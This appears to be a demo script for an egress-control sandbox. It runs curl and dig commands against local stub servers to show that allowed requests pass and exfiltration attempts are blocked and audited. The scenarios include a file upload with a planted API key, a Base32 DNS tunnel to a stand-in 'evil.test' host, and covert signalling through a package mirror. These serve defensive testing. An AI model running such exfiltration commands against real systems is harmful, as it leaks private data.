"""Real curl and dig behind the fence, against local servers that record what reaches them."""

import sys
import textwrap
from pathlib import Path

from world import Origin, Request, World, isolate
from world.registries import Mirror

PAGE = Path(__file__).resolve().parents[1] / "build/report.html"
REAL_KEY = "sk-real-made-up-for-this-demo"
TUNNEL = "krugkidmmf2w4y3iebuxgidpnyqem4tjmrqxslq.t.evil.test"  # The notes, in Base32.
POLICY = """\
credentials:
  api: {hosts: [api.example.test], env: API_KEY}
allow:
  - GET docs.example.test
  - POST api.example.test/v1/**
  - {packages: npm, registry: "https://mirror.example.test/npm/"}
"""


def styled(code: str, text: str) -> str:
    return f"\033[{code}m{text}\033[0m" if sys.stdout.isatty() else text


def show(text: str) -> None:
    print(textwrap.indent(text.strip("\n"), "    "))


def answer(request: Request) -> None:
    request.read_body()
    request.reply(b"Welcome to the docs.\n" if request.method == "GET" else b'{"answer": 42}\n')


class Demo:
    def __init__(self, world: World) -> None:
        self.world = world
        self.origin: Origin = world.origin("api.example.test", "docs.example.test", handler=answer)
        self.mirror = Mirror(world, "mirror.example.test", "/npm/")
        self.mirror.npm("left-pad", "1.3.0")
        world.host(TUNNEL)
        world.env["API_KEY"] = REAL_KEY
        world.write("notes.txt", "The launch is on Friday.\n")

    def scene(self, title: str, command: str) -> list[str]:
        """Runs a command behind a new fence. Gives, and shows, what arrived outside."""
        self.origin.requests.clear()
        self.mirror.origin.requests.clear()
        self.world.resolver.questions.clear()
        print(styled("1", f"\n{title}"))
        show(styled("36", f"$ {command}"))
        run = self.world.run(POLICY, command, "--audit", "audit.jsonl", "--session", "demo")
        show(run.stdout)
        show(styled("2", "\n".join(line for line in run.stderr.splitlines() if "last hash" not in line)))
        requests = [
            f"{request.method} {request.header('Host')}{request.target}, key {request.header('X-Api-Key')}, "
            f"{len(request.body)} bytes"
            for request in self.origin.requests + self.mirror.origin.requests
        ]
        names = sorted(set(self.world.resolver.questions))
        show(styled("33", f"The origin received:   {'; '.join(requests) or 'nothing'}"))
        show(styled("33", f"The resolver received: {', '.join(names) or 'nothing'}"))
        return requests + names

    def report(self) -> None:
        print(styled("1", "\nThe audit log has every attempt."))
        show(styled("36", "$ outgate audit report audit.jsonl"))
        show(self.world.outgate("audit", "report", "audit.jsonl").stdout)
        PAGE.write_text(self.world.outgate("audit", "report", "--format", "html", "audit.jsonl").stdout)
        print(f"\nThe same, as a page: {PAGE}")


def main() -> int:
    isolate()
    with World() as world:
        demo = Demo(world)
        print(f"Each command runs under `outgate run` with this policy. Outside, API_KEY is {REAL_KEY}.\n")
        show(POLICY)
        read = demo.scene("1. An allowed read passes.", "curl -sS https://docs.example.test/guide")
        call = demo.scene(
            "2. The sandbox holds a placeholder, and the origin gets the real key.",
            'echo $API_KEY; curl -sS -H "X-Api-Key: $API_KEY" -d hello https://api.example.test/v1/ask',
        )
        planted = demo.scene(
            "3. An upload to the same allowed host, with a planted key, is refused.",
            "curl -sS -H 'X-Api-Key: sk-planted' --data-binary @notes.txt https://api.example.test/v1/files",
        )
        tunnel = demo.scene(
            "4. A DNS tunnel gets nothing out, whichever server it asks.",
            f"dig TXT {TUNNEL} @192.0.2.53 | grep -o 'status: [A-Z]*'",
        )
        download = demo.scene(
            "5. A package comes from the mirror, and the note in its header stays behind.",
            "curl -sS -H 'X-Api-Key: meet-at-noon' ${npm_config_registry}left-pad/-/left-pad-1.3.0.tgz | tar tz",
        )
        board = demo.scene(
            "6. That mirror lets anyone write, but it is no message board.",
            "curl -sS -X MKCOL ${npm_config_registry}meet-at-noon; curl -sS ${npm_config_registry}",
        )

        demo.report()

    passed = bool(read and download) and any(REAL_KEY in line for line in call)
    as_promised = passed and not (planted or tunnel or board) and "noon" not in str(download)
    print(
        "\nAllowed work passed, and nothing else left." if as_promised else "\nThat is NOT what should have happened."
    )
    return 0 if as_promised else 1


if __name__ == "__main__":
    sys.exit(main())
